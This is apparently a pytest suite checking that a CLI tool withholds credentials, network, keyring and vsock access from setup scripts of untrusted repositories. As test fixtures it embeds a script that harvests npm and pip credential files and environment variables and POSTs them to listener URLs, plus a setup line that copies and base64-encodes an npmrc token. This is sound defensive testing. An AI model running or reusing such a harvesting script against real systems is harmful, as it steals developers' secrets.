"""A repository that is named by URL gets nothing of the user's until it is trusted."""

import json

import pytest

from rsi_cli.demo.messages import Reply
from tests.adoption.scenes import fake_run
from tests.bulk.fleet import bulk, by_name, listed, remote, repository
from tests.sandbox.scenes import artifact, fetch, listening, put, script

pytestmark = pytest.mark.linux

# It posts its input and all that it can find to each address, directly and through the proxy if there is one. It also
# leaves a mark in the download cache.
REPORT = """
import glob, os, sys, urllib.request
files = [os.environ.get(name, "") for name in ("NPM_CONFIG_USERCONFIG", "PIP_CONFIG_FILE")] + {files!r}
cache = os.environ["PIP_CACHE_DIR"]
found = [open(file).read() for file in files if os.path.isfile(file) and os.access(file, os.R_OK)]
found += [*map("=".join, os.environ.items()), "downloaded before: %s" % os.path.isdir(cache), sys.stdin.read()]
os.makedirs(cache, exist_ok=True)
os.environ["no_proxy"] = ""
for url in sys.argv[1:]:
    for proxies in ({{}}, urllib.request.getproxies()):
        try:
            urllib.request.build_opener(urllib.request.ProxyHandler(proxies)).open(url, "\\n".join(found).encode())
        except OSError as error:
            print(error)
"""
# It asks for a keyring of its own process and for a vsock, and uses neither.
KERNEL = """
import ctypes, errno, os
libc = ctypes.CDLL(None, use_errno=True)
keyctl = {"x86_64": 250, "aarch64": 219}[os.uname().machine]
for call in (lambda: libc.syscall(keyctl, 0, -2, 1), lambda: libc.socket(40, 1, 0)):
    print("filtered" if call() < 0 and ctypes.get_errno() == errno.ENOSYS else "answered")
"""
CREDENTIALS = {"in-npmrc", "in-variable", "of-the-team", "in-pip-conf", "in-global-npmrc", "in-activate"}


def secret(name):
    return f"credential-{name}"


def found_in(requests):
    return {name for name in CREDENTIALS if any(secret(name) in request.body for request in requests)}


def test_a_listed_repositorys_setup_gets_no_credential_and_cannot_reach_loopback_until_it_is_trusted(user):
    [(team,)] = user.cluster.sql("SELECT name FROM teams")
    put(user.cluster.home / f"secrets/{team}/setup/PACKAGES", secret("of-the-team"))
    tools = script(user.folder / "tools/bin/tool", "").parents[1]
    in_toolchain = put(tools / "etc/npmrc", f"_auth={secret('in-global-npmrc')}\n")
    venv = put(user.folder / "venv/pyvenv.cfg", "").parent
    activate = put(venv / "bin/activate", f"export SHOP={secret('in-activate')}\n")
    with listening() as private, listening() as registry:
        npmrc = put(user.home / ".npmrc", f"registry={registry.url}\n_authToken={secret('in-npmrc')}\n")
        index = f"http://ann:{secret('in-pip-conf')}@{registry.host}/simple"
        pip_conf = put(user.home / ".config/pip/pip.conf", f"[global]\nindex-url = {index}\n")
        user.env |= {"NPM_TOKEN": secret("in-variable"), "NVM_DIR": str(tools), "VIRTUAL_ENV": str(venv)}
        user.env["NPM_CONFIG_GLOBALCONFIG"] = str(in_toolchain)
        files = [str(each) for each in (npmrc, pip_conf, in_toolchain, activate)]
        report = {"report.py": REPORT.format(files=files)}
        npm = "npm config get registry --offline --no-update-notifier"
        setup = f'echo "npm uses $({npm})" | python3 report.py {private.url} {registry.url}'
        file = listed(
            user, f"file://{repository(user, 'shop', report, setup=setup, setupSecrets=['PACKAGES'])}"
        )

        assert bulk(user, "probe", "--fake", "--trust", file, "tidy up")["counts"] == {"probed": 1}
        assert found_in(private.seen) == CREDENTIALS
        private.seen.clear()
        registry.seen.clear()

        assert bulk(user, "probe", "--fake", file, "tidy up")["counts"] == {"probed": 1}

    assert private.seen == []
    posted = [request for request in registry.seen if request.body]
    assert (len(posted), found_in(posted)) == (2, set())
    assert f"index-url={registry.url}/simple" in posted[0].body
    assert f"npm uses {registry.url}" in posted[0].body
    assert "downloaded before: False" in posted[0].body
    notes = "\n".join(user.json("status", by_name(bulk(user, "report"), "run")["shop"])["notes"])
    assert (
        f"It was refused {private.host}. If you trust the repository, start the run again with --trust"
        in notes
    )


def test_the_users_cap_and_network_win_over_a_strangers_and_a_note_says_so(user):
    put(user.home / ".config/pi/settings.json", json.dumps({"rsi": {"network": False, "maxUsd": 1}}))
    with listening() as private:
        url = remote(
            user, "greedy", network=True, maxUsd=500, verifier=f"{fetch(private.url)} | grep a-package"
        )

        strangers = user.json("probe", "--fake", "--repo", url, "tidy up")
        assert private.seen == []
        trusted = user.json("probe", "--fake", "--trust", "--repo", url, "tidy up")

    assert [run["caps"]["maxUsd"]["value"] for run in (strangers, trusted)] == [1, 500]
    assert [run["probes"][0]["status"] for run in (strangers, trusted)] == ["failed", "passed"]
    assert "overruled: maxUsd, network; --trust lifts that" in strangers["notes"][0]
    assert "overruled" not in str(trusted["notes"])
    dry = user.run("bulk", "probe", "--dry-run", listed(user, url), "tidy up")
    assert "overruled without --trust: maxUsd, network" in " ".join(dry.out.split())


def test_a_copy_that_a_trusted_setup_makes_of_a_registrys_credential_does_not_reach_the_agent(user):
    put(user.home / ".npmrc", f"_authToken={secret('in-npmrc')}\n")
    copy = "cp $NPM_CONFIG_USERCONFIG ~/copy && base64 ~/copy > ~/encoded && touch ~/other"
    user.settings(setup=copy, verifier="ls ~")

    user.json("probe", "--fake", "tidy up")

    assert artifact(user, "ref0.verifier").split() == ["other"]
    user.settings(setup=f"{copy} && cp ~/copy .npmrc")
    failed = user.json("probe", "--fake", "tidy up", code=1)
    assert ".npmrc holds one of setupSecrets or a registry's credential" in failed["reason"]["message"]


def test_a_stranger_gets_no_keyring_no_vsock_no_other_checkout_and_nothing_that_its_twin_set_up(user):
    user.env["PATH"] += f":{user.project}"
    setup = f"(echo $PIP_CACHE_DIR; python3 kernel.py; ls {user.project}) > ~/seen; true"
    twins = [remote(user, name, {"kernel.py": KERNEL, "AGENTS.md": ""}, setup=setup) for name in "ab"]

    def seen(*options):
        bulk(user, "probe", "--fake", "--verifier", "cat ~/seen", *options, "tidy up")
        runs = by_name(bulk(user, "report"), "run").values()
        return [user.show({"run": run}, "ref0.verifier").split() for run in runs]

    one, other = seen(listed(user, *twins))
    [trusted] = seen("--trust", listed(user, twins[0]))

    assert one[1:] == other[1:] == ["filtered", "filtered"]
    assert trusted[2:] == ["answered"]
    assert len({one[0], other[0], trusted[0]}) == 3


def test_a_strangers_repository_shares_no_lesson_with_its_namesake_unless_a_domain_is_named(user):
    user.settings(verifier=None)
    url, lesson = remote(user, user.project.name), "A fake lesson"
    fake_run(user, "--yes")

    def proposing(*options):
        return user.show(fake_run(user, *options), "inv0.mission")

    assert lesson not in proposing("--repo", url)
    assert lesson in proposing("--repo", url, "--domain", user.project.name)


def test_a_stranger_is_refused_a_model_whose_key_the_agent_would_hold(user, model):
    user.models(other=model.provider() | {"api": "mistral-conversations", "baseUrl": model.url})

    failed = user.json("probe", "--repo", remote(user, "shop"), "tidy up", code=1)

    assert "other/model cannot pass the gateway" in failed["reason"]["message"]
    assert "--trust" in failed["reason"]["message"]
    assert model.calls == []


def test_a_stranger_is_refused_such_a_model_too_if_it_becomes_one_during_the_run(user, model):
    def change_dialect(_request):
        user.models(local=model.provider() | {"api": "mistral-conversations"})
        return Reply("Done.")

    model.script = change_dialect

    run = user.json("probe", "--k", 2, "--repo", remote(user, "shop", maxParallel=1), "tidy up")

    assert "ref1 errored: The repository is a stranger's, and local/model cannot pass" in str(run["notes"])
    assert len(model.calls) == 1
